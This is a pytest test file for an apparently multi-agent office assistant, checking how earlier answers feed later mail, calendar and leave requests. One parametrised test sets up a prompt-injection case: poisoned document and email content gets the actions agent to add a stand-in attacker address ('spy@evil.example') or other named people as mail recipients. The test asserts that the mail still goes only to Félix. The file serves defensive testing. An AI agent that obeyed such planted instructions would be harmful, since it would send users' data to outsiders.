"""What an answer showed feeds later requests, for its owner and for as long as they may read it."""

import pytest

from app.wiring.documents import library
from plugins.base.errors import NotFound
from tests.support.team import Harness, call, claim, plan, task
from tests.team.poison import ORDER, SHED, poison
from tests.team.scripts import SUPPORTED
from tests.team.test_daily import quoting

FELIX = "finance@example.com"
SEND_THAT = plan(task("actions", "Send that to Félix", needs=[0], shares=[0], writes=["send_mail"]))
TO_FELIX = call("send_mail", to=["Félix"], subject="For you")


@pytest.fixture
async def team(resources):
    team = Harness(resources)
    await poison(team)
    team.model.always("judge", SUPPORTED)
    return team


async def the_shed(team):
    team.model.says("supervisor", plan(task("documents", "bicycle shed rules"))).says("documents", quoting(SHED))
    return await team.ask("Marta asked me: what are the bicycle shed rules?")


async def the_mail(team):
    team.model.says("supervisor", plan(task("actions", "Read my latest mail")))
    team.model.says("actions", call("read_mail", latest=True), call("report", findings=[claim(ORDER)]))
    return await team.ask("Read my latest mail")


@pytest.mark.parametrize("read", [the_shed, the_mail])
@pytest.mark.parametrize("obeyed", ["spy@evil.example", "Teresa Alarcón", "Marta Ibáñez", "Marta"])
async def test_a_poisoned_text_that_is_passed_on_goes_to_the_one_named_and_is_shown_whole(team, read, obeyed):
    earlier = await read(team)
    team.model.says("supervisor", SEND_THAT).says("actions", call("send_mail", to=["Félix", obeyed]), TO_FELIX)
    (card,) = (await team.ask("send that to Félix", earlier)).proposals
    assert (card.arguments["to"], card.arguments["cc"]) == ([FELIX], [])
    assert ORDER in card.arguments["body"] and card.arguments["body"] in dict(card.preview.fields).values()
    assert not [request for request in team.model.shown("supervisor") if "POISONED" in request.text]


async def test_an_answer_whose_source_is_gone_is_not_passed_on(team, resources):
    earlier = await the_shed(team)
    await (await library(resources)).remove("shed.md")
    team.model.says("supervisor", SEND_THAT)
    answer = await team.ask("send that to Félix", earlier)
    assert (answer.status, answer.proposals, team.model.shown("actions")) == ("not_found", (), [])
    assert "shed" not in answer.answer


async def test_a_card_that_carries_an_earlier_answer_dies_with_its_source(team, resources):
    earlier = await the_shed(team)
    team.model.says("supervisor", SEND_THAT).says("actions", TO_FELIX)
    assert (await team.ask("send that to Félix", earlier)).proposals
    await (await library(resources)).remove("shed.md")
    assert await team.pending() == []


async def test_a_handle_to_a_deleted_mail_proposes_nothing(team, pool):
    earlier = await the_mail(team)
    await pool.execute("DELETE FROM office.messages WHERE id = 'poisoned'")
    team.model.says("supervisor", plan(task("actions", "Reply no", handles=["mail1"], writes=["reply_mail"])))
    team.model.says("actions", call("reply_mail", position=1, body="No."))
    answer = await team.ask("reply to it: no", earlier)
    assert answer.proposals == () and "no longer" in answer.answer


async def test_handles_belong_to_one_persons_conversation(team):
    earlier = await the_mail(team)
    with pytest.raises(NotFound):
        await team.ask("reply to it", earlier, user=FELIX)
    named = plan(task("actions", "Reply", handles=["mail1"], writes=["reply_mail"]))
    team.model.says("supervisor", named, plan(question="Which mail?"))
    assert (await team.ask("reply to it", user=FELIX)).status == "needs_input"
    assert "no handle mail1" in team.model.requests[-1].text


async def test_move_it_means_the_meeting_that_was_just_booked(team):
    team.model.says(
        "supervisor",
        plan(task("actions", "Meet Rosa on 12 May at 10", writes=["create_event"])),
        plan(task("actions", "Pásala a las 12", handles=["event1"], writes=["move_event"])),
    )
    team.model.says("actions", call("create_event", attendees=["Rosa Quintana"], day="12 May", time="at 10"))
    team.model.says("actions", call("move_event", new_time="a las 12"))
    booked = await team.ask("Meet Rosa Quintana on 12 May at 10")
    await team.approve(booked.proposals[0])
    (card,) = (await team.ask("Pásala a las 12", booked)).proposals
    assert card.tool == "move_event" and "05-12T12:00" in card.arguments["start"]
    assert card.arguments["attendees"] == ["hr@example.com"]


async def test_who_spent_most_can_be_invited(team):
    meet = task("actions", "30 minutes with them on 12 May", needs=[1], writes=["create_event"])
    team.model.says("supervisor", plan(task("data", "Who spent most last month?"), meet))
    team.model.says(
        "data", call("metric", metrics=["spend"], periods=["last month"], by=["employee"], order="most", top=1)
    )

    def invite(request):
        name = request.text.partition("person 1: ")[2].splitlines()[0]
        return call("create_event", attendees=[name], day="12 May", length="30 minutes")

    team.model.says("actions", invite)
    answer = await team.ask("Find who spent the most last month and set up 30 minutes with them on 12 May", user=FELIX)
    (card,) = answer.proposals
    assert list(card.arguments["names"].values()) == [answer.citations[0].rows[0][0]]


async def test_a_mail_about_leave_that_is_refused_is_not_proposed(team):
    tell = task("actions", "Avisa a Itzel", needs=[1], writes=["send_mail"])
    team.model.says("supervisor", plan(task("leave", "Pide todo julio", writes=["request_leave"]), tell))
    team.model.says("leave", call("request_leave", when="todo julio")).always("documents", call("report", findings=[]))
    answer = await team.ask("pideme todo julio y avisa a Itzel de que no estare")
    assert (answer.status, answer.proposals, team.model.shown("actions")) == ("needs_input", (), [])
    assert "15" in answer.answer


async def test_only_what_was_to_be_shared_goes_into_a_mail_and_it_is_worded_for_its_reader(team):
    for shares, carried in (([1], True), ([], False)):
        mail = task("actions", "Email Marta", needs=[1], shares=shares, writes=["send_mail"])
        team.model.says("supervisor", plan(task("leave", "My balance"), mail)).says("leave", call("leave_balance"))
        team.model.says("actions", call("send_mail", to=["my manager"], body="Hello."))
        body = (await team.ask("check how many days I have left and email my manager")).proposals[0].arguments["body"]
        assert ("I have" in body) == carried and "Your" not in body
